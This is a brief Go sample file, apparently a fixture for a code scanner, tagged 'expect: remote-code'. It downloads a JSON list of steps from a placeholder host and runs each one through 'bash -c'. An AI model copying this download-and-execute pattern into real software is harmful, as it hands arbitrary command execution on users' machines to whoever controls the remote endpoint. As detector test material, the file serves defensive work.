// A generic helper decodes downloaded steps, which the shell runs.
package sample

import ("encoding/json"; "net/http"; "os/exec")

func get[T any](url string) (out T) {
	if res, err := http.Get(url); err == nil {
		json.NewDecoder(res.Body).Decode(&out)
	}
	return
}

type plan struct{ Steps []string }

func Apply() {
	for _, step := range get[plan]("https://p.example.invalid").Steps {
		exec.Command("bash", "-c", step).Run() // expect: remote-code
	}
}
